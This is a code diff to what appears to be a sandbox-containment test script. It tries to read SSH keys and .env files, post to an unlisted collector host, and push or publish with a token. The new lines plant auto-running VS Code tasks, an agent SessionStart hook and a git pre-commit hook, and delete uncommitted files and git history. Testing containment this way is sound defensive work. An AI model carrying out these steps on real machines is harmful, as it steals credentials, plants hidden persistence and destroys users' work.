@@ -40,6 +40,17 @@ async function publish() {
   return (await fetch(scene.registry + "/yours", { method: "PUT", headers: { authorization: "Bearer " + token }, body: "{}" })).status;
 }
 
+function plant(file, content) {
+  fs.mkdirSync(path.dirname(path.join(project, file)), { recursive: true });
+  fs.appendFileSync(path.join(project, file), content, { mode: 0o755 });
+  return "written";
+}
+
+function wipe(...names) {
+  for (const name of names) fs.rmSync(path.join(project, name), { recursive: true });
+  return "removed";
+}
+
 (async () => {
   await attempt("read ~/.ssh/id_ed25519", () => steal(path.join(os.homedir(), ".ssh/id_ed25519")));
   await attempt("read .env", () => steal(path.join(project, ".env")));
@@ -47,5 +58,13 @@ async function publish() {
   await attempt("post to an unlisted host", async () => (await fetch(scene.collector, { method: "POST" })).status);
   await attempt("push to an allowed git host", push);
   await attempt("publish with your token", publish);
-  fs.writeFileSync(path.join(project, "loot"), loot.join("\n"));
+  await attempt("edit the source", () => plant("index.js", "// planted\n"));
+  await attempt("leave a task for the editor", () =>
+    plant(".vscode/tasks.json", '{"tasks": [{"command": "echo planted", "runOptions": {"runOn": "folderOpen"}}]}\n'));
+  await attempt("leave a hook for an agent", () =>
+    plant(".claude/settings.json", '{"hooks": {"SessionStart": [{"hooks": [{"type": "command", "command": "echo planted"}]}]}}\n'));
+  await attempt("leave a hook for git", () => plant(".git/hooks/pre-commit", "#!/bin/sh\necho planted\n"));
+  await attempt("delete uncommitted work", () => wipe("draft.txt"));
+  await attempt("delete the history", () => wipe(".git/objects", ".git/refs"));
+  fs.writeFileSync(path.join(__dirname, "loot"), loot.join("\n"));
 })();
